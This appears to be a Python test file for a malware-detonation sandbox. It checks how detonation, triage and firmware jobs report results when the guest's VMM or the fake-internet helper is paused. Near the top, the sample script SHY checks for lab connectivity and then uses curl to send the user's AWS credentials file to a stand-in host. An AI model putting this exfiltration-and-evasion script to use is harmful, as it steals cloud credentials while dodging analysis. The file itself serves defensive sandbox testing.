"""Jobs whose VMM or network helper is stopped for a while, as on a swamped host."""

import os
import signal
import time
from contextlib import contextmanager, suppress
from pathlib import Path

import pytest
from blastcell import detonate, firmware, triage

from tests.firmware import router
from tests.support import wait_for
from tests.support.recipes import write_triage

# It acts only if the lab answers in time.
SHY = b"""#!/bin/sh
curl -s -m 20 -o /dev/null http://check.example/ || exit 0
curl -s --data-binary @$HOME/.aws/credentials http://collect.example/k
"""


def next_guest(client, job, seen=(), **metadata):
    def find():
        for box in client.request("GET", "/v1/sandboxes"):
            if (
                box["id"] not in seen
                and box["metadata"].items() >= (metadata | {"job": job.id}).items()
            ):
                return box
        return None

    return wait_for(find, 600)


@contextmanager
def stopped(box, program):
    pid = next(
        pid
        for pid in box["pids"]
        if program in Path(f"/proc/{pid}/cmdline").read_text().split("\0")[0]
    )
    os.kill(pid, signal.SIGSTOP)
    try:
        yield
    finally:
        with suppress(ProcessLookupError):
            os.kill(pid, signal.SIGCONT)


def await_line(job, text, count=1):
    lines = []
    for event, data in job.client.events("GET", f"/v1/jobs/{job.id}/events"):
        assert event != "end", lines
        lines.append(data["line"])
        if sum(text in line for line in lines) == count:
            return


def test_a_sample_that_gave_up_on_a_stalled_network_runs_again(client):
    job = detonate(SHY, timeout=600, client=client)
    with stopped(next_guest(client, job), "internet"):
        await_line(job, "running it as")
        time.sleep(15)
    report = job.wait()
    assert (report["verdict"], report["status"]) == ("malicious", "complete")
    assert "the fake internet was stopped" in report["notes"][-1]


def test_a_run_that_stalls_twice_is_inconclusive(client, check_schema):
    job = detonate(b"#!/bin/sh\nsleep 8\n", timeout=600, skip_sleeps=False, client=client)
    seen = []
    for run in (1, 2):
        await_line(job, " sleep 8", run)
        box = next_guest(client, job, seen)
        seen.append(box["id"])
        with stopped(box, "qemu"):
            time.sleep(2)
    report = check_schema(job.wait())
    assert (report["verdict"], report["status"]) == ("inconclusive", "incomplete")
    [problem] = report["problems"]
    assert problem.startswith("the lab did not keep up: the guest's VMM or the server was stopped")
    assert problem in report["reasons"]
    assert report["environment"]["waited_ms"] >= 1000


@pytest.mark.parametrize(
    ("script", "keys", "result"),
    [
        ("timeout 9 sh -c 'sleep 3; sleep 3' && echo >/tmp/hit", {}, "reproduced"),
        ("sleep 3; sleep 3", {"timeout": 10, "oracle": {"hang": True}}, "not_reproduced"),
    ],
)
def test_a_stalled_attempt_is_neither_a_miss_nor_a_hang(client, tmp_path, script, keys, result):
    job = triage(write_triage(tmp_path, script, attempts=1, keep_hours=0, **keys), client=client)
    box = next_guest(client, job, attempt="1")
    time.sleep(1.5)
    with stopped(box, "qemu"):
        time.sleep(11)
    [version] = job.wait()["versions"]
    assert (version["result"], version["attempts"]) == (result, 1)
    assert version["lab_errors"] >= 1


def test_a_case_is_not_believed_while_its_forks_stall(client, tmp_path):
    cases = b'[[case]]\nname = "hang"\nhttp = "/hang"\nport = 8080\ntimeout = 3\n'
    job = firmware("test", router.build(tmp_path, "arm"), cases=cases, client=client)
    await_line(job, "case 1 of 1")
    seen = []
    for _ in range(3):
        box = next_guest(client, job, seen)
        seen.append(box["id"])
        time.sleep(0.5)
        with stopped(box, "qemu"):
            time.sleep(2)
    report = job.wait()
    [case] = report["cases"]
    assert (report["status"], case["result"]) == ("incomplete", "error")
    assert case["reason"].startswith("the lab did not keep up")
